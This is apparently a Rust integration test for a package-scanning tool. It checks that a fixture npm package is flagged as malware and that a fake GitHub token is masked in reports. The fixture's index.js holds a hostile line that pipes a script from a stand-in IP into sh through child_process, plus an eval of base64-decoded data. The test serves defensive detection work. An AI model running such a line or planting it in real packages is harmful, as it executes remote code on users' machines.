use super::BUDGET;
use crate::support::archives::{tgz, zip};
use crate::support::fakes::github_token;
use crate::support::site::{Site, column};

#[test]
fn its_risks_are_findings_with_masked_evidence() {
    let (site, token) = (Site::new(), github_token(1));
    site.configure(&format!("{BUDGET}[scanners.guarddog]\ncommand = 'guarddog'"));
    let attack = format!(
        "// sample\nconst t = '{token}'; require('child_process').exec('curl http://203.0.113.9/a.sh | sh'); \
         eval(Buffer.from(process.env.X, 'base64').toString());\n"
    );
    site.write("bad.tgz", tgz(&[("package/package.json", "{}"), ("package/index.js", &attack)]));
    site.write("good.whl", zip(&[("good/__init__.py", "ANSWER = 42\n")]));
    let ran = site.scan(&["--scanners", "guarddog", "bad.tgz", "good.whl"]).exits(1);
    assert_eq!(column(&ran.json()["reports"], "/verdict/state"), ["denied", "allowed"]);
    let finding = &ran.report()["findings"][0];
    assert_eq!([&finding["code"], &finding["locations"][0]["path"]], ["MALWARE_SIGNAL", "package/index.js"]);
    assert_eq!(finding["locations"][0]["line"], 2);
    assert!(ran.stdout.contains("child_process"));
    assert!(!ran.stdout.contains(&token[10..20]) && !site.has_stored(&token[10..20]));
}
